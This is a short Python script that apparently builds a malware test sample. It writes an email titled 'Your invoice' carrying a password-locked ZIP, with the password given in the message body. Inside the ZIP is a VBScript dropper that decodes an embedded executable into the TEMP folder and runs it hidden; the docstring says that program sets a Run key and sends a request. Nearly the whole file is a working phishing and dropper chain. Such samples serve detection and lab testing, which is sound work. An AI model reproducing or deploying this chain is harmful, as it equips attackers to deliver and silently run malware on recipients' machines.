"""A mail, its locked ZIP, a script in it, the program that it drops, a Run key, and a request."""

from email.message import EmailMessage

from common import locked_zip
from for_windows import compiled

DROPPER = """Set files = CreateObject("Scripting.FileSystemObject")
Set shell = CreateObject("WScript.Shell")
path = shell.ExpandEnvironmentStrings("%TEMP%") & "\\greeter.exe"
digits = "{}"
Set file = files.CreateTextFile(path)
For place = 1 To Len(digits) Step 2
    program = program & Chr(CInt("&H" & Mid(digits, place, 2)))
Next
file.Write program
file.Close
shell.Run path, 0, True
"""


def build(out):
    program = compiled(out.source("greeter.c"), "-nostdlib", "-Dmain=start", "-e", "start", "-lwininet", "-ladvapi32",
                       "-lkernel32")
    mail = EmailMessage()
    mail["From"], mail["To"], mail["Subject"] = "ann@sender.example", "bob@northfield.example", "Your invoice"
    mail.set_content("The password is Tulip-4711\nSee also https://sender.example/terms\n")
    archive = locked_zip({"invoice.vbs": DROPPER.format(program.hex()).encode()}, "Tulip-4711")
    mail.add_attachment(archive, "application", "zip", filename="invoice.zip")
    out.file("chain.eml", mail.as_bytes())
    out.file("greeter.exe", program)
